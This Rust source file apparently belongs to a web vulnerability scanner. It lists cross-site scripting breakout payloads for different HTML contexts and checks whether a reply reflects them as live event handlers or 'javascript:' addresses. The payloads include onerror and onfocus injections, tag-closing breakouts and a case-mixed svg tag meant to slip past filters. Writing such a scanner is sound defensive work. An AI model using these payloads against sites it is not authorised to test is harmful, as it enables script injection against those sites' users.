//! Markup that does nothing but set a variable named by its marker, and the places from which each piece breaks out.

use std::collections::BTreeSet;

use crate::inputs::Reply;

/// Where a value stands in a reply. A quote of `' '` means none.
#[derive(Clone, Copy, PartialEq, Eq, PartialOrd, Ord)]
pub enum Context {
    Text,
    /// In a title, a text area or a comment.
    Inert,
    Attribute(char),
    /// At the start of an address that a user can follow.
    Link,
    Script(char),
    /// In JSON or plain text, which a script may draw.
    Data,
}

pub struct Payload {
    template: &'static str,
    contexts: &'static [Context],
}

use Context::*;

pub const PAYLOADS: &[Payload] = &[
    Payload { template: "<img src=data:, onerror=RUN>", contexts: &[Text, Data, Script('"'), Attribute('"')] },
    Payload { template: "\"><img src=data:, onerror=RUN>", contexts: &[Attribute('"'), Data] },
    Payload {
        template: "</title></textarea></script>--><img src=data:, onerror=RUN>",
        contexts: &[Inert, Script('"'), Script('\''), Script('`'), Script(' ')],
    },
    Payload { template: "\" onfocus=RUN x=\"", contexts: &[Attribute('"')] },
    Payload { template: "' onfocus=RUN x='", contexts: &[Attribute('\'')] },
    Payload { template: "x onfocus=RUN x=x", contexts: &[Attribute(' ')] },
    Payload { template: "\"-(RUN)-\"", contexts: &[Script('"')] },
    Payload { template: "'-(RUN)-'", contexts: &[Script('\'')] },
    Payload { template: "${RUN}", contexts: &[Script('`')] },
    Payload { template: "(RUN)", contexts: &[Script(' ')] },
    Payload { template: "javascript:RUN", contexts: &[Link, Data] },
    // For a filter that knows only some elements.
    Payload { template: "<sVg oNload=RUN>", contexts: &[Text] },
];

/// For a value that a script draws, wherever it puts it.
pub const DRAWN: &Payload = &PAYLOADS[1];

/// What the markup alone says of a payload.
#[derive(Clone, Copy, PartialEq, Eq, PartialOrd, Ord)]
pub enum Sign {
    None,
    /// It stands in a script, or in data beside one. Only a browser can tell.
    Doubtful,
    /// It has become a handler or an address of its own.
    Planted,
}

impl Payload {
    pub fn with(&self, marker: &str) -> String {
        self.template.replace("RUN", &format!("self.{marker}=1"))
    }

    pub fn shown(&self) -> String {
        format!("`{}`", self.template.replace("RUN", "…"))
    }

    pub fn fits(&self, contexts: &BTreeSet<Context>) -> bool {
        self.contexts.iter().any(|context| contexts.contains(context))
    }

    pub fn is_address(&self) -> bool {
        self.contexts.contains(&Link)
    }

    pub fn sign_in(&self, reply: &Reply, marker: &str) -> Sign {
        if !reply.is_html || !reply.body.contains(marker) || reply.location().is_some() {
            return Sign::None;
        }
        let (document, run, whole) =
            (crate::site::html::parse(&reply.body), format!("self.{marker}=1"), self.with(marker));
        let is_code = !self.template.contains(['<', ':', '=']);
        let in_code = |code: &str| is_code && code.contains(&whole) && !code.contains(&format!("\\{whole}"));
        // A script may draw what it finds in its own text or in a data attribute.
        let draws = self.template.starts_with("<img") && has_sink(&reply.body);
        let signs = document.root_element().descendent_elements().flat_map(|element| {
            let in_attributes = element.value().attrs().map(|(name, value)| match name {
                "href" | "action" | "formaction" if value.trim().starts_with(&format!("javascript:{run}")) => {
                    Sign::Planted
                }
                _ if name.starts_with("on") && value.starts_with(&run) => Sign::Planted,
                _ if name.starts_with("on") && in_code(value) => Sign::Doubtful,
                _ if draws && name.starts_with("data-") && value.contains(marker) => Sign::Doubtful,
                _ => Sign::None,
            });
            let script = element.text().filter(move |_| element.value().name() == "script");
            let in_script = script.filter(|code| in_code(code) || (draws && code.contains(marker)));
            in_attributes.chain(in_script.map(|_| Sign::Doubtful))
        });
        signs.max().unwrap_or(Sign::None)
    }
}

/// Whether a script turns text into markup.
pub fn has_sink(script: &str) -> bool {
    pattern!(r"(inner|outer|Adjacent|Inner)HTML|document\.write|\.(html|append|prepend)\(|v-html|x-html|ContextualFragment|srcdoc").is_match(script)
}

/// The quote that is open at the end of the text.
fn open_quote(text: &str, quotes: &str) -> char {
    text.chars().fold(' ', |open, next| match open {
        ' ' if quotes.contains(next) => next,
        _ if open == next => ' ',
        _ => open,
    })
}

fn contexts_after(before: &str) -> Vec<Context> {
    let inside = |open: &str, close: &str| {
        before.rfind(open).filter(|at| !before[*at..].contains(close)).map(|at| &before[at..])
    };
    if let Some(script) = inside("<script", "</script").and_then(|it| Some(it.split_once('>')?.1)) {
        let in_template = (script.matches('`').count() % 2 == 1).then_some(Script('`'));
        return [Script(open_quote(script.rsplit('\n').next().unwrap_or(script), "\"'`"))]
            .into_iter()
            .chain(in_template)
            .collect();
    }
    if [("<title", "</title"), ("<textarea", "</textarea"), ("<!--", "-->")]
        .iter()
        .any(|(open, close)| inside(open, close).is_some())
    {
        return vec![Inert];
    }
    let Some(tag) = inside("<", ">") else { return vec![Text] };
    let quote = open_quote(tag, "\"'");
    let (head, value) = tag.rsplit_once(if quote == ' ' { '=' } else { quote }).unwrap_or((tag, ""));
    let name = head.trim_end_matches('=').rsplit(' ').next().unwrap_or_default();
    let link = (value.is_empty() && pattern!("href|action").is_match(name)).then_some(Link);
    let handler = name.starts_with("on").then(|| Script(open_quote(value, "\"'`")));
    [Attribute(quote)].into_iter().chain(link).chain(handler).collect()
}

/// Every kind of place in which the reply holds the marker, which was sent as part of `sent`.
pub fn contexts(reply: &Reply, sent: &str, marker: &str) -> BTreeSet<Context> {
    if !reply.is_html || !reply.body.contains(marker) {
        return reply.body.contains(marker).then_some(Data).into_iter().collect();
    }
    let body = reply.body.replace(sent, marker).to_ascii_lowercase();
    body.match_indices(marker).take(30).flat_map(|(at, _)| contexts_after(&body[..at])).collect()
}
